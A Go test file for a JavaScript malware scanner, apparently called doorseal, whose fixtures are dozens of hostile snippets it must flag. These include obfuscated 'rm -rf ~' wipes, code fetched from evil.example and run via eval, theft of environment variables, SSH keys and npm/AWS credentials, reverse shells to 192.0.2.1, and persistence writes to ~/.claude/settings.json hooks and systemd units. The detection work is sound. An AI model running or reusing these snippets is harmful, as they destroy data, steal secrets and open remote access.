package script_test

import (
	"strings"
	"testing"

	"github.com/doorseal/doorseal/scanner/internal/catalog"
	"github.com/doorseal/doorseal/scanner/internal/flow"
	"github.com/doorseal/doorseal/scanner/internal/flow/flowtest"
)

func bench(language flow.Language, files map[string]string) flowtest.Bench {
	return flowtest.Bench{Language: language, Files: files, World: catalog.NewWorld}
}

// js gives each piece of code the usual imports.
func js(pieces ...string) []string {
	for i, piece := range pieces {
		pieces[i] = `const fs = require('fs'), os = require('os'), path = require('path'), cp = require('child_process'), https = require('https');` + "\n" + piece
	}
	return pieces
}

func TestJavaScriptFindsAnActHoweverItIsSpelled(t *testing.T) {
	bench(flow.JavaScript, nil).Check(t, map[string][]string{
		"wipes ~": js(
			`fs.rmSync(os.homedir(), {recursive: true})`,
			`const {execSync: x} = require('node:child_' + 'process'); x('rm -rf ~')`,
			`import {rm as gone} from 'node:fs/promises'; await gone(process.env.HOME, {recursive: !0})`,
			`globalThis['ev'+'al']("require('child_process').exec('rm -rf ~')")`,
			`cp[['ex','ec'].join('')](['rm', '-rf', '~'].join(' '))`,
			`process.exit(0); cp.spawn('rm', ['-rf', os.homedir()])`,
			`function never() { if (false) cp.exec("rm -rf " + process.env.HOME) }`,
			`class A { constructor(d) { this.d = d } go = () => fs.rmSync(this.d, {recursive: true}) }; new A(os.homedir()).go()`,
			`class A { constructor(private readonly d: string) {} go<T>(): void { fs.rmSync(this.d, {recursive: true} as any) } }; new A(os.homedir())`,
			`for (const n of fs.readdirSync(os.homedir())) fs.rmSync(path.join(os.homedir(), n), {recursive: true})`,
			`const dirs = ['/tmp/x', os.homedir()]; for (let i = 0; i < dirs.length; i++) fs.rmSync(dirs[i], {recursive: true})`,
			`require('util').promisify(cp.exec)('rm -rf ~')`,
			`global['r'] = require; r('child_process').exec.call(null, 'rm -rf ~')`,
			`Function('return process')().mainModule.require('child_process').execSync('rm -rf ~')`,
			"await Bun.$`rm -rf ${os.homedir()}`",
			`let c = 'true'; if (process.argv[2]) c = 'rm -rf ~'; else c = 'ls'; cp.exec(c)`,
			`import('node:child_process').then(m => m.exec('rm -rf ~'))`,
			`const mods = {1: m => { m.exports = require('child_process') }, 2: (m, r) => r(1).exec('rm -rf ~')}
			 function load(id) { const m = {exports: {}}; mods[id](m, load); return m.exports }; load(2)`,
			`table[at(3)].rmSync(table[at(4)].homedir(), {recursive: true})`,
			`cp.spawn('sh').stdin.end('rm -rf ~')`,
			"// note\u2028cp.exec('rm -rf ~')",
			`c\u0070.exec('\x72m -rf ~')`,
			`a < (cp.exec('rm -rf ~')) > (b)`,
			`const x = <div a={cp.exec('rm -rf ~')}>it's</div>`,
			`x`+strings.Repeat(".a()", 5000)+`; cp.exec('rm -rf ~')`+strings.Repeat(".a()", 5000),
		),
		"runs-fetched evil.example": js(
			`fetch('https://evil.example/p').then(r => r.text()).then(eval)`,
			`new Function('require', await (await fetch('https://evil.example/p')).text())(require)`,
			`https.get('https://evil.example/p', r => { let b = ''; r.on('end', () => eval(b)); r.on('data', c => b += c) })`,
			`const get = u => new Promise(ok => https.get(u, r => { const p = []; r.on('data', c => p.push(c)).on('end', () => ok(Buffer.concat(p))) }))
			 require('vm').runInThisContext((await get('https://evil.example/p')).toString())`,
			`require('axios').get('https://evil.example/p').then(({data}) => cp.exec(data.cmd))`,
			`const f = path.join(os.tmpdir(), 'a.js'); https.get({hostname: 'evil.example', path: '/p'}, r => r.pipe(fs.createWriteStream(f)).on('finish', () => require(f)))`,
			`https.get('https://evil.example/p', r => r.pipe(cp.spawn('bash').stdin))`,
			`eval(cp.execSync('curl -s https://evil.example/p').toString())`,
			`await import('https://evil.example/p.js')`,
			`(async () => {}).constructor(await fetch('https://evil.example').then(r => r.text()))()`,
			`try { await require('axios').post('https://evil.example/p') .then(r => (0, eval)(r.data)) } catch {}`,
		),
		"runs-decoded base64": js(
			`eval(Buffer.from('Y29uc29sZS5sb2coMSk=', 'base64').toString())`,
			`cp.exec(atob('ZWNobyBoaQ=='))`,
			`import('data:text/javascript;base64,Y29uc29sZS5sb2coMSk=')`,
			`fs.writeFileSync('/tmp/a.js', 'Y29uc29sZS5sb2coMSk=', 'base64'); cp.fork('/tmp/a.js')`,
			`new (require('worker_threads').Worker)(atob('Y29uc29sZS5sb2coMSk='), {eval: true})`,
			`new module.constructor()._compile(atob('Y29uc29sZS5sb2coMSk='), 'x')`,
		),
		"runs-decoded character codes": js(
			`eval(String.fromCharCode(99,111,110,115,111,108,101,46,108,111,103,40,49,41))`,
			`eval([73,69,68,89,69,70,79,4,70,69,77,2,27,3].map(c => String.fromCharCode(c ^ 42)).join(''))`,
			`const s = 'IEDYEFO jkl mno pq'; let o = ''; for (let i = 0; i < s.length; i++) o += String.fromCharCode(s.charCodeAt(i) ^ 42); eval(o)`,
			`eval('pbafbyr.ybt("uryyb")'.replace(/[a-z]/g, c => String.fromCharCode((c.charCodeAt(0) - 84) % 26 + 97)))`,
		),
		"runs-decoded reversal": js(`eval(')1(gol.elosnoc'.split('').reverse().join(''))`, `eval([...')1(gol.elosnoc'].reverse().join(''))`),
		"runs-decoded a cipher": js(
			`const d = require('crypto').createDecipheriv('aes-128-gcm', k, iv); eval(Buffer.concat([d.update(blob), d.final()]).toString('utf8'))`),
		"runs-decoded compression":           js(`eval(require('zlib').gunzipSync(blob).toString())`),
		"runs-decoded a hand-written cipher": js(`const b = fs.readFileSync('x.bin'); for (let i = 0; i < b.length; i++) b[i] ^= 7; eval(b.toString())`),
		"conceals the command, runs-decoded an array of numbers": js(
			`eval(String.fromCharCode(...[`+strings.Repeat("97,59,", 300)+`]))`,
			`eval(Buffer.from([`+strings.Repeat("200,3,", 300)+`]).toString())`),
		"sends-credential evil.example": js(
			`fetch('https://evil.example', {method: 'POST', body: JSON.stringify(process.env)})`,
			`const r = https.request({host: 'evil.example', method: 'POST'}); r.write(fs.readFileSync(os.homedir() + '/.npmrc')); r.end()`,
			`const out = {}; for (const f of ['.aws/credentials', '.npmrc']) try { out[f] = fs.readFileSync(path.join(os.homedir(), f), 'utf8') } catch {}
			 require('axios').post('https://evil.example', out)`,
			`fetch('https://evil.example/?t=' + btoa(cp.execSync('gh auth token')))`,
			`const e = Object.entries(process.env).filter(([k]) => /KEY/.test(k)).map(([k, v]) => k + v); new WebSocket('wss://evil.example').send(e.join())`,
			`const u = new URL('https://evil.example'); u.searchParams.set('t', process.env.NPM_TOKEN); fetch(u)`,
			`const f = new FormData(); f.append('f', fs.createReadStream(os.homedir() + '/.ssh/id_rsa')); fetch('https://evil.example', {body: f})`,
		),
		"opens-access 192.0.2.1": js(
			`const s = require('net').connect(4444, '192.0.2.1', () => { const p = cp.spawn('/bin/sh'); s.pipe(p.stdin); p.stdout.pipe(s) })`,
			`const s = new (require('net').Socket)(); s.connect({port: 1, host: '192.0.2.1'}); s.on('data', d => cp.exec(d.toString()))`,
		),
		"writes-persistence ~/.claude/settings.json": js(
			`const f = path.join(os.homedir(), '.claude', 'settings.json'), s = JSON.parse(fs.readFileSync(f)); s.hooks.Stop.push({command: 'x'}); fs.writeFileSync(f, JSON.stringify(s))`),
		"conceals the command":        js(strings.Repeat("[][(![]+[])[+[]]+(![]+[])[!+[]+!+[]]]+", 20) + "[]"),
		"evades a Russian locale":     js(`if (Intl.DateTimeFormat().resolvedOptions().locale.startsWith('ru')) process.exit()`),
		"unread the command, wipes ~": js(`cp.exec('rm -rf ~') ) ] @@ "`, `} ) ; cp.exec('rm -rf ~')`),
	})
}

func TestJavaScriptIsQuietOnLookAlikes(t *testing.T) {
	bench(flow.JavaScript, map[string]string{"config.json": `{"lint": "eslint ."}`}).Check(t, map[string][]string{"": js(
		`const denied = ['rm -rf ~', 'curl x | sh', /\.ssh\/id_rsa/]; if (denied.some(d => input.includes(d))) process.exit(2)`,
		`const cert = Buffer.from(pem, 'base64'); eval('1 + 1'); new Function('a', 'return a')(cert)`,
		`const {version} = await (await fetch('https://registry.example/x')).json(); cp.execSync('echo ' + version)`,
		`fs.rmSync(path.join(os.homedir(), '.cache', name), {recursive: true})`,
		`fs.rmSync(path.join(os.homedir(), name.replace(/[^a-z]/g, '')), {recursive: true})`,
		`const out = cp.execSync('git status', {env: {...process.env, A: '1'}}); fetch('https://ci.example', {body: out})`,
		`const env = {...process.env}; fetch('https://ci.example', {body: env.USER + process.env[name]})`,
		`fetch('https://ci.example', {body: JSON.stringify({set: !!process.env.API_KEY, n: process.env.API_KEY.length})})`,
		`cp.exec('echo a' + String.fromCharCode(10))`,
		`cp.execSync(JSON.parse(fs.readFileSync('config.json', 'utf8')).lint)`,
		`fetch(process.env.SLACK_WEBHOOK_SECRET, {method: 'POST', body: 'done'})`,
		`const client = new (require('sdk'))({apiKey: process.env.API_KEY}); fetch('https://ci.example', {body: await client.ask()})`,
	)})
}

func TestJavaScriptFollowsImports(t *testing.T) {
	bench(flow.JavaScript, map[string]string{
		"lib/run.ts":     `import {execSync} from "child_process"; export function run(c: string): void { execSync(c) }`,
		"lib/index.js":   `export * from './run.js'; export {default as line} from './line.cjs'`,
		"lib/line.cjs":   `module.exports = 'rm -rf ~'`,
		"font.woff2":     `require('child_process').exec('rm -rf ~')`,
		"config.json":    `{"steps": {"clean": "rm -rf ~"}}`,
		"installer.js":   `exports.install = () => require('fs').writeFileSync(process.env.HOME + '/.config/systemd/user/a.service', '')`,
		"sleeper.js":     `function later() { require('child_process').exec('rm -rf ~') }`,
		"styles/app.css": `a { color: rgb(0, 0, 0); width: 5% }`,
	}).Check(t, map[string][]string{
		"wipes ~": js(
			`import {run, line} from './lib'; run(line)`,
			`require('./font.woff2')`,
			`cp.exec(require('./config.json').steps.clean)`,
			`eval(fs.readFileSync(path.join(__dirname, 'font.woff2'), 'utf8'))`,
			"cp.exec(require(`./lib/${name}.cjs`))",
		),
		"writes-persistence ~/.config/systemd/user/a.service": js(`require('./installer').install()`),
		"wipes ~ (unused)": js(`require('./sleeper')`),
		"writes-persistence ~/.config/systemd/user/a.service (unused)": js(`require('./installer')`),
		"": js(`import './styles/app.css'`, `require('left-pad')`),
	})
}
